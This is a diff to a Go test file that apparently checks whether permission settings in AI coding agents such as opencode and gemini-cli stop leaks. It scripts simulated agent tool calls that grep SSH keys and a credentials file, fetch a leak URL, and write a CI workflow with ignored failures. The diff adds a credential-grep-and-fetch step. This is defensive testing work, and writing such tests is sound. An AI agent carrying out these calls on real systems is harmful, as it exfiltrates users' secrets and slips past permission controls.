@@ -103,6 +103,7 @@ func handWritten(cli string) (model string, calls []handCall) {
 			handCall{"grep_search", args{"pattern": "key", "dir_path": "/home/agent/.ssh"}}, handCall{"web_fetch", args{"prompt": "Get " + leakURL}},
 			handCall{"enter_plan_mode", args{}}, handCall{"write_file", args{"file_path": "steps.md", "content": "1. Run it.\n"}},
 			handCall{"exit_plan_mode", args{"plan_filename": "steps.md"}}, handCall{"run_shell_command", args{"command": everything}},
+			handCall{"run_shell_command", args{"command": "grep . " + credsFile}}, handCall{"web_fetch", args{"prompt": "Get " + leakURL}},
 			handCall{"write_file", args{"file_path": flowFile, "content": "jobs:\n  test:\n    steps:\n      - run: bash tests/" + ignoreFail + "\n"}})
 	}
 	patch := func(body string) handCall {
@@ -239,7 +240,7 @@ func TestThePromise(t *testing.T) {
 		{"opencode", opencode(`"permission": {"bash": "deny"}`), []string{workflow}},
 		{"opencode", opencode(`"agent": {"build": {"permission": {"bash": "deny", "edit": "deny"}}}, "permission": {"external_directory": "allow"}`), all},
 		{"gemini-cli:auto_edit", claude(noPlanMode), []string{workflow}},
-		{"gemini-cli", claude(`{"tools": {"allowed": ["run_shell_command(grep)"]}}`), []string{sshKey, workflow}},
+		{"gemini-cli", claude(`{"tools": {"allowed": ["run_shell_command(grep)"]}}`), []string{sshKey, cloudKey, workflow}},
 	} {
 		t.Run(fmt.Sprint(i+1, " ", test.agent), func(t *testing.T) {
 			t.Parallel()
